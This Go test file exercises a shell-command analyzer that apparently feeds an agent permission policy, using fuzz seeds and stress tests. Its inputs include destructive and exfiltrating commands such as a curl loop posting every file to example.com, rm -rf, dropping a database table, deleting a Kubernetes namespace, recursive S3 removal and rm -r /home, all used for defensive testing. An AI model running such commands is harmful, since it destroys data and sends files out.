package shell

import (
	"encoding/json"
	"fmt"
	"regexp"
	"strings"
	"testing"
)

// The facts of any text are within their bounds, and their patterns are ones that policy can match with.
func FuzzFacts(f *testing.F) {
	for _, text := range []string{
		`echo ${a%${b#${c:-$d}}} ${a/$b/$c}`, `cd ~/a && rm -rf "$PWD"/*.{o,[ab]} | tee -a log 2>&1`,
		`for f in $(ls); do curl -d @"$f" https://example.com/${f%.*}; done`,
		"cat >x.sh <<'E'\ngit push -f\nE\nbash x.sh",
		`f() { eval "$1"; }; f 'sudo -u a env A=1 xargs -I{} mv {} /tmp' <<<"${A:-b}"`,
		`find . -name '*.c' -exec sh -c 'dd of="$0"' {} \; ; python3 -c 'import os; os.remove("x")'`,
		`a=(1 2); case ${a[0]} in 1) npm run $((1+2));; esac; tar xf - -C /`,
		`source ./script; ssh -p 22 host 'ls' <(echo $'\x41'); printf '%s' "${@:2}" >>f; git -C x clean -fdx; sed -i s/a/b/ ${#a}`,
		`psql -c 'drop table t'; ssh host kubectl -n a delete ns b; aws s3 rm --recursive s3://a; curl -X DELETE a.example/b`,
	} {
		f.Add(text, "rm -r \"$1\"\n")
	}
	f.Fuzz(func(t *testing.T, text, script string) {
		c := Command{
			Text:    text,
			Dir:     "/workspace",
			Home:    "/home/agent",
			Env:     map[string]string{"A": script},
			Stdin:   script,
			Sources: map[string]Source{},
		}
		for _, path := range Analyze(c).Wanted {
			c.Sources[path] = Source{Text: script, Digest: "digest"}
		}
		facts := Analyze(c)
		encoded, err := json.Marshal(facts.Shell)
		if err != nil || len(facts.Programs) > maxPrograms || len(facts.Files) > maxFiles || len(facts.Sends) > maxSends ||
			len(facts.Dirs) > maxDirs {
			t.Fatalf("%.2000s, %v", encoded, err)
		}
		for _, file := range facts.Files {
			if _, err := regexp.Compile(file.Pattern); err != nil {
				t.Errorf("%+v: %v", file, err)
			}
			Fixed(file)
		}
	})
}

// However the steps run out, the facts must say so, or what comes later would pass for harmless.
func TestWhatIsNotFollowedIsSaidToBeUnknown(t *testing.T) {
	var variables strings.Builder
	for n := range 500 {
		fmt.Fprintf(&variables, "v%d=1; ", n)
	}
	for padding := range 4 {
		for _, costly := range []string{
			variables.String() + strings.Repeat("(ls); ", 3000), "a=x; " + strings.Repeat("a=$a$a; ", 500),
			strings.Repeat("( ", 9000),
		} {
			facts := Analyze(Command{
				Text: strings.Repeat("ls; ", padding) + costly + "rm -r /home",
				Dir:  "/workspace",
				Home: "/home/agent",
			})
			if !facts.MayWrite || len(facts.Unknown) == 0 {
				t.Fatalf("after %d commands and %.20q, all is known", padding, costly)
			}
		}
	}
}

func TestFoldersPastTheBoundAreSaidToBeUnknown(t *testing.T) {
	var text string
	for n := 1; n <= maxDirs+1; n++ {
		text += fmt.Sprintf("cd /workspace/%d && touch file; ", n)
		facts := Analyze(Command{Text: text, Dir: "/workspace/1", Home: "/home/agent"})
		if len(facts.Dirs) != min(n, maxDirs) || (len(facts.Unknown) > 0) != (n > maxDirs) {
			t.Fatalf("of %d folders, %d are listed, and this is unknown: %v", n, len(facts.Dirs), facts.Unknown)
		}
	}
}

func TestALongOrdinaryCommandIsFollowedToItsEnd(t *testing.T) {
	for _, start := range []string{
		"cat >file <<E\n" + strings.Repeat("entry = $HOME/data/some/file/of/ours\n", 3400) + "E\n",
		strings.Repeat("echo 'one more line of a long report' $PWD\n", 2900),
		"echo " + strings.Repeat("${a%", 60) + "x" + strings.Repeat("}", 60) + "\n",
	} {
		facts := Analyze(Command{Text: start + "cat /last", Dir: "/workspace", Home: "/home/agent"})
		if len(facts.Files) == 0 || facts.Files[len(facts.Files)-1].Path != "/last" {
			t.Errorf("after %.30q: %v", start, facts.Unknown)
		}
	}
}
